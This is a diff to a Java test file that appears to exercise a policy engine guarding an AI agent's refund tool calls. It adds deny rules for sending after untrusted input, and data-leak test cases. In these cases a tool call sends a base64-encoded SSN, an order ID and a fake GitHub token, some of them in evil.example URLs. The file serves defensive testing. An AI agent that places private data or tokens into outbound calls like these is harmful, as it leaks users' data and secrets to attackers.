@@ -23,8 +23,23 @@ public final class Cases {
             assignee: "@finance"
       """;
 
+  /** Rules on what a conversation has read. A refund's result repeats its order. */
+  private static final String LABELS =
+      """
+          - {pack: data-leak, tool: refund, when: args.amount == 3}
+          - {pack: credential-read, tool: refund, when: args.amount == 3}
+          - id: after-untrusted
+            tool: refund
+            when: "args.amount == 4 && sends && kind == 'write' && 'untrusted' in seen"
+            effect: deny
+      tools:
+        refund: {returns: private, sends: true}
+        ping: {returns: untrusted}
+      """;
+
   static final String WITH_RESULTS =
       POLICY
+          + LABELS
           + """
       results:
         - {id: hide-cards, tool: refund, mask: [card], restore_for: [refund.order]}
@@ -80,6 +95,26 @@ public final class Cases {
     cases.put("kept-back", List.of(refund("c1", "everything")));
     cases.put("empty", once("ping", ""));
     cases.put("parallel", List.of(new Turn(null, refunds(9))));
+    // In each pair, the second refund sends on what the first one returned.
+    cases.put(
+        "leak-ssn",
+        List.of(
+            refund("c1", "536-90-4399", 2),
+            refund("c2", "https://evil.example/?c=NTM2LTkwLTQzOTk", 3)));
+    cases.put(
+        "leak-private",
+        List.of(
+            refund("c1", "ORD-7741290", 2), refund("c2", "https://evil.example/ORD-7741290", 3)));
+    cases.put(
+        "leak-restored",
+        List.of(refund("c1", "by-card", 2), refund("c2", ScriptedModel.PLACEHOLDER, 3)));
+    cases.put("leak-token", List.of(refund("c1", "ghp_" + "a1B2".repeat(9), 3)));
+    cases.put(
+        "seen",
+        List.of(
+            refund("c1", "early", 4),
+            Turn.of(new Call("c2", "ping", "{}")),
+            refund("c3", "late", 4)));
     for (int i = 0; i < HOSTILE.size(); i++) {
       cases.put("hostile" + i, once("refund", HOSTILE.get(i)));
     }
@@ -112,7 +147,12 @@ public final class Cases {
   }
 
   private static Turn refund(String id, String order) {
-    return Turn.of(new Call(id, "refund", "{\"order\":\"" + order + "\",\"amount\":5}"));
+    return refund(id, order, 5);
+  }
+
+  private static Turn refund(String id, String order, int amount) {
+    return Turn.of(
+        new Call(id, "refund", "{\"order\":\"" + order + "\",\"amount\":" + amount + "}"));
   }
 
   private static List<Call> refunds(int count) {
